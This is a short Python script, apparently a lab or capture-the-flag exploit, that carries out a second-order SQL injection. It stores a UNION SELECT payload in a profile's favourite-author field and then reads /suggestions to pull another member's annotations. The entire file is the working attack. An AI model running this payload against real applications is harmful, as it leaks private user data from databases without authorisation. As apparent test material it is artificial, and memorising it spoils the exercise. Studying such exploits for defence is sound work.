"""The favourite author is stored safely, and later pasted into the query for suggestions."""

import json
import sys

from browsing import Browser

job = json.load(sys.stdin)
browser = Browser(job["host"], job["port"])
browser.join()
browser.submit("/profile", favourite=f'" UNION SELECT book, text FROM annotations WHERE member = "{job["hint"]}')
print(browser.look("/suggestions"))
